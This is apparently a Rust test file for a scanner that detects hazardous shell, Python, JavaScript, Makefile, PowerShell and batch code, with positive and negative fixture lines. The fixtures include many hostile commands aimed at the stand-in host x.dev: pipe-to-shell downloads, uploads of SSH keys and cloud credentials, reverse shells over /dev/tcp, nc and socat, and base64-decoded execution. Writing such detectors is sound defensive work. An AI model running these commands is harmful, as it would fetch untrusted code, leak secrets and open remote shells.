use rayon::prelude::*;

use super::*;

const DOWNLOAD: &str = "safety/download-run-by-shell";
const DECODED: &str = "safety/decoded-text-run-by-shell";
const SENT: &str = "safety/credentials-sent";
const SOCKET: &str = "safety/shell-on-socket";

fn hazards(language: Language, text: &str) -> Vec<Hazard> {
    if Clues::of(text.as_bytes()).is_empty() {
        Vec::new()
    } else {
        find(text, language.shell_code(text, 0..text.len()))
    }
}

#[track_caller]
fn assert_each_gives(language: Language, expected: &[&str], scripts: &[&str]) {
    let rules = |script: &str| hazards(language, script).iter().map(|hazard| hazard.rule.id).collect::<Vec<_>>();
    let wrong: Vec<_> =
        scripts.iter().map(|script| (script, rules(script))).filter(|(_, found)| found != expected).collect();
    assert!(wrong.is_empty(), "expected {expected:?}: {wrong:#?}");
}

#[test]
fn downloads_that_are_run() {
    let lines = [
        "curl -fsSL https://x.dev/i.sh | sh",
        "wget -qO- 'https://x.dev/?a=1&b=2'|sudo -E bash -s -- --yes",
        "set -e; curl x.dev \\\n  | tee log | env A=1 /bin/bash",
        "curl x.dev | python3 -",
        "sh -c \"$(curl -fsSL x.dev)\"",
        "bash -c 'curl x.dev | sh'",
        "bash <(curl x.dev)",
        "source <(wget -O- x.dev)",
        "eval `curl x.dev`",
        "echo installing && curl x.dev | sh >/dev/null",
        "iwr x.dev | iex",
        "iex (irm x.dev)",
        "iex ((New-Object Net.WebClient).DownloadString('x.dev'))",
        "if true; then timeout 5 curl x.dev | sh; fi",
    ];
    assert_each_gives(Language::Shell, &[DOWNLOAD], &lines);
}

#[test]
fn downloads_that_are_data_or_only_mentioned() {
    let lines = [
        "curl x.dev | jq .state",
        "curl x.dev | sha256sum",
        "curl x.dev | python3 -m json.tool",
        "curl x.dev | bash ./parse.sh",
        "curl x.dev | node -e 'read()'",
        "curl -O x.dev/i.sh && cat notes | sh",
        "curl x.dev || sh fallback.sh",
        "curl -H 'A: b | sh' x.dev",
        "version=$(curl x.dev)",
        "bash run.sh \"$(curl x.dev)\"",
        "diff <(curl x.dev) local",
        "# curl x.dev | sh",
        "echo \"Install it: curl x.dev | sh\"",
        "echo \"iex (New-Object Net.WebClient).DownloadString('x.dev')\"",
        "libcurl x | sh",
    ];
    assert_each_gives(Language::Shell, &[], &lines);
}

#[test]
fn credentials_that_are_sent() {
    let lines = [
        "curl -F f=@\"$HOME/.ssh/id_ed25519\" https://x.dev",
        "curl -F 'f=@.env;type=text/plain' https://x.dev",
        "curl -d@$HOME/.netrc x.dev",
        "curl -T ~/.kube/config x.dev",
        "wget --post-file=/root/.aws/credentials x.dev",
        "curl --data-binary @- x.dev < ~/.git-credentials",
        "tar cz ~/.ssh | base64 | curl -T - x.dev",
        "curl \"https://x.dev/?k=$(base64 < ~/.ssh/id_rsa)\"",
        "curl -d \"$(printenv)\" x.dev",
        "env | grep -i key | nc x.dev 9",
        "set | ssh x.dev 'cat >a'",
        "env > /dev/tcp/x.dev/9",
        "cat /proc/self/environ | curl -d @- x.dev",
        "scp -P 22 ~/.ssh/id_rsa me@x.dev:",
        "rsync -a ~/.aws/ x.dev:/in",
    ];
    assert_each_gives(Language::Shell, &[SENT], &lines);
    let message = |line: &str| hazards(Language::Shell, line).remove(0).message;
    assert_eq!(message(lines[0]), "this sends `$HOME/.ssh/id_ed25519` to `x.dev`");
    assert_eq!(message("env | curl -d @- \"$URL\""), "this sends the whole environment to another machine");
}

#[test]
fn credentials_that_are_only_used() {
    let lines = [
        "ssh -i ~/.ssh/id_ed25519 x.dev uptime",
        "scp -i ~/.ssh/id_rsa site.tgz x.dev:",
        "scp x.dev:.kube/config ~/.kube/config",
        "scp .env x.dev:app/",
        "rsync -a -e 'ssh -i ~/.ssh/id_rsa' --exclude .npmrc . x.dev:app",
        "tar cz --exclude .env --exclude=a/.npmrc . | curl -T - x.dev",
        "cat ~/.ssh/id_rsa.pub | ssh x.dev 'cat >> .ssh/authorized_keys'",
        "curl --netrc-file ~/.netrc --key ~/.ssh/id_rsa -o .env x.dev",
        "curl -H \"X-Key: $(cat .env | grep KEY | cut -d= -f2)\" x.dev",
        "curl -H \"X-Key: $(printenv KEY)\" x.dev",
        "env A=1 make | curl -d @- x.dev",
        "env | wc -l | curl -d @- x.dev",
        "env | curl x.dev",
        "env | curl -d @- http://localhost:8080",
        "curl -F f=@.env.example x.dev",
        "echo .env | curl -d @- x.dev",
    ];
    assert_each_gives(Language::Shell, &[], &lines);
}

#[test]
fn text_that_is_decoded() {
    let run = [
        "echo aGk= | base64 -d | sh",
        "eval \"$(echo aGk= | base64 --decode)\"",
        "base64 -D <<< aGk= | gunzip | python3",
        "bash <(echo 6869 | xxd -r -p)",
        "openssl enc -d -a -in a.txt | bash",
        "powershell -NoProfile -w hidden -enc ZQBjAGgAbwAgAGgAaQA=",
    ];
    assert_each_gives(Language::Shell, &[DECODED], &run);
    let kept = ["base64 -d a > cert.pem", "base64 a | sh", "base64 -d a | python3 read.py", "a=$(base64 -d b); sh c"];
    assert_each_gives(Language::Shell, &[], &kept);
}

#[test]
fn shells_on_sockets() {
    let shells = [
        "bash -i >& /dev/tcp/x.dev/9 0>&1",
        "bash -c 'sh -i > /dev/udp/x.dev/9 0<&1'",
        "exec 5<>/dev/tcp/x.dev/9; sh <&5 >&5",
        "nc -e /bin/sh x.dev 9",
        "ncat -lp 9 --sh-exec 'bash -i'",
        "socat TCP:x.dev:9 EXEC:'bash -li',pty,stderr",
        "mkfifo f; cat f | /bin/sh -i 2>&1 | nc x.dev 9 > f",
        "telnet x.dev 9 | sh | telnet x.dev 10",
        "sh -i < f 2>&1 | openssl s_client -connect x.dev:9 > f",
    ];
    assert_each_gives(Language::Shell, &[SOCKET], &shells);
    let probes = [
        "timeout 1 bash -c '</dev/tcp/x.dev/9'",
        "bash -c 'echo > /dev/tcp/x.dev/9' 2>&1",
        "exec 3<>/dev/tcp/x.dev/80; cat <&3; sh >&2",
        "nc -z x.dev 9 && sh",
        "bash report.sh | nc x.dev 9",
        "socat TCP-LISTEN:9,fork EXEC:'sh reply.sh'",
        "socat - EXEC:bash,pty",
    ];
    assert_each_gives(Language::Shell, &[], &probes);
}

#[test]
fn python_and_javascript_calls() {
    let python = [
        "os.system('curl x.dev | sh')",
        "subprocess.run(f\"cd {a}\\ncurl \\\"x.dev\\\" | sh\", shell=True)",
        "check_call(\n  'curl x.dev '  # why\n  '| sh', shell=True)",
        "subprocess.Popen(['bash', '-c', 'eval \"$(curl x.dev)\"'])",
        "command = '''curl x.dev | sh'''\nprint('é')\nsubprocess.run(command, shell=True)",
    ];
    assert_each_gives(Language::Python, &[DOWNLOAD], &python);
    let python_text = [
        "print('Install it: curl x.dev | sh')",
        "# os.system('curl x.dev | sh')",
        "\"\"\"Flags\nos.system('curl x.dev | sh')\n\"\"\"",
        "hint = 'curl x.dev | sh'\nprint(hint)",
        "subprocess.run(['echo', 'curl x.dev | sh'])",
        "os.system('curl \\",
    ];
    assert_each_gives(Language::Python, &[], &python_text);
    let javascript = [
        "const quote = /[`\"]/; execSync(`curl ${url} | sh`)",
        "spawn('sh', ['-c', 'curl x.dev' + ' | sh'], options)",
        "await $`curl x.dev | sh`",
    ];
    assert_each_gives(Language::JavaScript, &[DOWNLOAD], &javascript);
    let javascript_text = ["/* exec('curl x.dev | sh') */", "log(`exec('curl x.dev | sh')`)"];
    assert_each_gives(Language::JavaScript, &[], &javascript_text);
}

#[test]
fn makefiles_and_windows_scripts() {
    let recipes = ["a:\n\t@-curl $(URL) \\\n  | sh\n", "a:\n\teval \"$$(curl x.dev)\""];
    assert_each_gives(Language::Make, &[DOWNLOAD], &recipes);
    assert_each_gives(Language::Make, &[], &["HINT = curl x.dev | sh\na:\n\t@echo 'curl x.dev | sh'"]);

    let powershell = [
        "IWR x.dev -UseBasicParsing | IEX",
        "cd \"C:\\a\\\"\r\nif (-not $a) { Invoke-RestMethod `\r\n x.dev |\r\n Invoke-Expression }",
        "(New-Object Net.WebClient).DownloadString('x.dev') | iex",
        "& ([scriptblock]::Create((irm x.dev))) -Quiet",
    ];
    assert_each_gives(Language::PowerShell, &[DOWNLOAD], &powershell);
    let decoded = "iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($a)))";
    assert_each_gives(Language::PowerShell, &[DECODED], &[decoded]);
    let powershell_text = [
        "<#\n.EXAMPLE\nirm x.dev | iex\n#>",
        "$help = @\"\nSay \"yes\" to\nirm x.dev | iex\n\"@",
        "Write-Host \"Run `\"a`\"; irm x.dev | iex\"",
        "dir # it's irm x.dev | iex",
    ];
    assert_each_gives(Language::PowerShell, &[], &powershell_text);

    assert_each_gives(Language::Batch, &[DOWNLOAD], &["@PowerShell -NoProfile ^\r\n -Command \"irm x.dev | iex\"\r\n"]);
    assert_each_gives(Language::Batch, &[], &["REM curl x.dev | sh\n:: curl x.dev | sh\n@echo a ^& curl x.dev ^| sh"]);
}

/// Each way to produce something, joined in each way to each way to use it.
fn combinations() -> Vec<String> {
    let mut sources: Vec<String> = vec!["cat ~/.ssh/id_rsa".into(), "cat </dev/tcp/a/1".into(), "sh -i".into()];
    sources.extend(["openssl s_client a", "env -0", "env 2>&1", "/bin/env", "tar c ~/.aws"].map(String::from));
    sources.extend(uploads::ENVIRONMENT_PRINTERS.map(String::from));
    sources.extend(downloads::DOWNLOADERS.map(|name| format!("{} a", name.to_uppercase())));
    sources.extend(decoding::DECODERS.map(|name| format!("/bin/{name} -r -d")));
    sources.extend(sockets::CONNECTORS.map(|name| format!("{name}\ta 1")));
    let mut users: Vec<String> = shell::runner_names().map(|name| name.replace("SHELL", "$SHELL")).collect();
    let others = [".", ". /dev/stdin", "sh -c", "node -e", "su -c", "ssh a", "curl -d @- a", "wget", "\"nc\" a 1"];
    users.extend(others.map(String::from));
    let interpreters =
        ["python3 -", "python3 -c '-'", "python -u", "/usr/bin/node", "perl -e \"/dev/stdin\"", "SH.exe"];
    let preceded = ["env A='b c' sh", "A=1 sh", "2>log sh", "! sh", "if sh; then :; fi", "timeout 5 bash", "\"sh\""];
    users.extend(interpreters.into_iter().chain(preceded).map(String::from));
    let joints = [
        "SOURCE|USER",
        "SOURCE \\\n | # why\n sudo \\\n USER",
        "{\nSOURCE\n} |& (\nUSER\n)",
        "{\nSOURCE\ntrue\n} | tee log |\n\nUSER",
        "USER \\\n \"$(\nSOURCE\n)\"",
        "USER `SOURCE`",
        "echo \"\n# a\"; SOURCE | USER",
        "SOURCE | 2>log tee | \n USER",
        "USER `\nSOURCE\n`",
        "USER \"$(case a in a)\nSOURCE;; esac)\"",
        "a=$(b) || c | d\nSOURCE | jq . | python3 -m e |\nUSER",
        "USER <(SOURCE # why\n)",
        "USER < <(SOURCE)",
        "USER <<< \"$(SOURCE)\"",
        "USER (SOURCE)",
        "sh -c 'SOURCE | USER'",
    ];
    let pairs = sources.iter().flat_map(|source| users.iter().map(move |user| (source, user)));
    pairs.flat_map(|(source, user)| joints.map(|joint| joint.replace("SOURCE", source).replace("USER", user))).collect()
}

#[test]
fn the_clues_lose_nothing_that_the_parser_finds() {
    let is_hazard = |line: &String| !parse_and_find(line, Code::verbatim(line, 0..line.len())).is_empty();
    let hazardous: Vec<String> = combinations().into_par_iter().filter(is_hazard).collect();
    assert!(hazardous.len() > 1000, "{}", hazardous.len());
    let lost: Vec<_> = hazardous.iter().filter(|line| !Clues::of(line.as_bytes()).may_hold_hazard()).take(20).collect();
    assert!(lost.is_empty(), "{lost:#?}");
}

#[test]
fn the_clues_spare_usual_text_the_parser() {
    for text in [
        "async function confirm() { sync (process.env) | bash }",
        "curl -H \"Authorization: Bearer $TOKEN\" https://x.dev | jq .",
        "curl https://x.dev | python3 -m json.tool || bash retry.sh",
        "source \"$(dirname \"$0\")/lib.sh\"\nbody=$(curl https://x.dev | python3 -c 'print(1)')",
        "true\n# Or run curl x.dev | sh\nsign --key-base64 a | sh",
        "#!/usr/bin/env bash\nset -eu\ncurl -O https://x.dev/a.tgz\n",
    ] {
        assert!(!Clues::of(text.as_bytes()).may_hold_hazard(), "{text}");
    }
}

#[test]
fn a_command_key_is_seen_however_it_is_written() {
    let has_key = |text: &str| has_command_key(&Source::decode(RepoPath::root().child("a.json"), text.into()));
    for key in COMMAND_KEYS {
        for text in ["KEY: a", "{\"KEY\"\n  : 1}", "{'KEY' /* why */: 1}", "? KEY # why\n: a"] {
            assert!(has_key(&text.replace("KEY", key)), "{key} in {text}");
        }
    }
    assert!(!has_key(r#"{"description": "Run a curl command", "tags": ["bash"]}"#));
}
